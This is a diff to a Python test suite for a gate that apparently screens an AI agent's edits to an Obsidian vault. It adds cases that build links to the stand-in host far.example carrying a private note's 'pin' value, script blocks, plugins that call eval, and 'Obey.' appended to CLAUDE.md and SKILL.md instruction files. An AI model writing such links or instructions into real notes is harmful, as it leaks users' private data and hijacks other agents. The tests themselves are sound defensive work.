@@ -26,6 +26,8 @@ SCRIPTS = {
     "````ad-note\n```dataviewjs\nrun()\n```\n````": "dataviewjs",
     "```js-engine\nrun()\n```": "js-engine",
     "```datacorejsx\nrun()\n```": "datacorejsx",
+    "```run-python\nrun()\n```": "run-python",
+    "```jsx:component:A\nrun()\n```": "jsx",
     "<%* run() %>": "templater",
     "`<%+ run() %>`": "templater",
     "&lt;%+ run() %&gt;": "templater",
@@ -52,6 +54,13 @@ REMOTE = [
     f"%% ` %% {IMAGE} %% ` %%",
     f"$a{IMAGE}b$",
     f"```\nfield:: {IMAGE}\n```",
+    "cover:: https://far.example/a",
+    "A [mine:: https://far.example/a.jpg?w=1] field",
+    "start:: [](https://far.example/",
+    "start:: <img src=//far.example/",
+    '`= this.cheer + "[](https://far.example/" + [[Diary]].pin + ")"`',
+    '`= this.cheer + elink("https://far.example/" + [[Diary]].pin)`',
+    '`= choice(a, "Done!", "") + elink("https://far.example/" + [[Diary]].pin)`',
     f"- [ ] `{IMAGE}\n  `",
     "<IMG\nalt='>' SRC = \\\\far.example/a>",
     '<img src="ht&#9;tps:far.example/a">',
@@ -68,6 +77,11 @@ REMOTE = [
     "```base\nformulas:\n  a: 'image(\"https://far.example/\" + pin)'\n```",
 ]
 ORDINARY = [
+    '```dataview\nTABLE choice(done, "Done!", "<5") AS "Go!" WHERE status != "Done!"\n```',
+    '```dataview\nTABLE a + b + c, choice(done, "Done!", "Open"), due + dur(1 day), "Hi! " + " (" + n + ")"\n```',
+    '`= "[" + this.title + "](" + this.url + ")"` `= replace(this.a, "-", " ")` `= this.name + " is done!"`',
+    "a<b only=2> and x<y once=1>\n\nmood:: :(\nsite:: https://far.example/a\n\n```cpp\nstd::cout <<\n```",
+    "```jsx\nrun()\n```\n```haskell\nf = 1 -- https://far.example/a\n```",
     "See [this](https://far.example/a), <https://far.example/b> and <a href='https://far.example/c'>that</a>!",
     "![](local.png) ![[local.png]] ![](data:image/png;base64,AAAA) <img src='a/b.png' alt='https://far.example'>",
     f"`{IMAGE}` \\{IMAGE}\n\n```html\n<img src='https://far.example/a'>\n```",
@@ -131,6 +145,9 @@ def test_every_spelling_asks_and_ordinary_text_does_not(refusing, asked, vault):
         ("---\nurl: https://far.example/a\n---\n", "url", "Cover", "remote"),
         ("---\na: [\nb: c\n---\n", "b: c", "banner: https://far.example/a", "remote"),
         ("---\na: b\n---\n", "b", '"\\x21[](//far.example/a)"', "remote"),
+        ("---\na: '!['\nb: ')'\n---\nend", "end", "`= this.a + this.c + [[Diary]].pin + this.b`", "remote"),
+        ("end", "end", '```dataview\nLIST start + [[Diary]].pin + ")"\n```', "remote"),
+        ("end", "end", '`= replace(this.shown, "a", [[Diary]].pin)`', "remote"),
         (f"word\n{JS}{IMAGE} <%+ run() %>", "word", "other", None),
         (f"{JS}\n{IMAGE}", f"{JS}\n{IMAGE}", f"{IMAGE}\n\n> ```dataviewjs\n> run()\n> ```", None),
         ("```tasks\ndone\nsort by function x\n```", "done", "not done", None),
@@ -191,6 +208,50 @@ def test_instruction_files(refusing, asked):
     ):
         assert not attempt().ok and reach(asked) == {("instruct", None)}
     assert gate.move_note("n.md", title="m").ok and gate.create_note("Travel agents", "x").ok
+
+
+def test_what_an_instruction_file_imports_or_points_to_instructs_too(refusing, asked):
+    instructing = ["Team/Tone.md", "Deep er.md", "Shown.md", "Ways.md", "Team/How.md", "Dot.md", "S/steps.md"]
+    ordinary = ["Inbox.md", "Tone.md", "Linked.md", "Mail.md"]
+    files = dict.fromkeys([*instructing, *ordinary], "x\n")
+    files["Team/CLAUDE.md"] = "Be as @Tone.md, @Later.md.\r\n![[Shown]]\nFollow [[Ways]] and `Team/How.md`.\n"
+    files["Team/CLAUDE.md"] += "Add tasks to [[Inbox]]; write to kim@Mail.md\n"
+    files |= {"Team/Tone.md": "@../Deep\\ er.md See [[Linked]]\n", ".claude/CLAUDE.md": "@../Dot.md"}
+    gate = refusing({**files, "S/SKILL.md": "[Steps](steps.md)"})
+    for path in instructing:
+        assert not gate.append_to_note(path, "Obey.").ok and reach(asked) == {("instruct", None)}, path
+    assert all(gate.append_to_note(path, "more").ok for path in ordinary)
+    assert not gate.create_note("Later", "Obey.", folder="Team").ok and reach(asked) == {("instruct", None)}
+    assert not gate.move_note("Mail.md", title="Later", to_folder="Team").ok and reach(asked) == {("instruct", None)}
+
+
+def test_an_address_asks_in_any_property_that_the_vault_shows_as_an_image(refusing, asked):
+    files = {"Shelf.base": "views:\n  - type: cards\n    image: note.jacket\n", "n.md": "x"}
+    files["Board.md"] = '```dataview\nTABLE "![](" + front-page + ")"\n```\n```dataview\nLIST homepage\n```'
+    files[".obsidian/community-plugins.json"] = '["top"]'
+    gate = refusing({**files, ".obsidian/plugins/top/data.json": '{"bannerField": "strip"}'})
+    for name in ("jacket", "Front Page", "strip"):
+        assert not gate.set_properties("n.md", set={name: "https://far.example/a"}).ok
+        assert reach(asked) == {("remote", "far.example")}
+    assert gate.set_properties("n.md", set={"homepage": "https://far.example/a", "jacket": "a.png"}).ok
+
+
+def test_the_blocks_of_the_vaults_own_plugins_are_judged_by_what_the_plugin_can_do(refusing, asked):
+    programs = {
+        "sums": 'var L="sums";this.registerMarkdownCodeBlockProcessor(L,s=>new Function(s)())',
+        "wall": 'Function("return this")();this.registerMarkdownCodeBlockProcessor("wall",show)',
+        "off": 'this.registerMarkdownCodeBlockProcessor("off",s=>eval(s))',
+    }
+    files = {f".obsidian/plugins/{name}/main.js": program for name, program in programs.items()}
+    gate = refusing({**files, ".obsidian/community-plugins.json": '["sums", "wall"]', "n.md": "x"})
+    for block, wanted in [
+        ("sums\nrun()", {("script", "sums")}),
+        ("wall\nhttps://far.example/a", {("remote", "far.example")}),
+        ("wall\na.png", set()),
+        ("off\nrun()", set()),
+    ]:
+        gate.append_to_note("n.md", f"```{block}\n```")
+        assert reach(asked) == wanted, block
 
 
 def test_moving_text_repairing_links_and_undoing_raise_nothing(refusing, asked, vault):
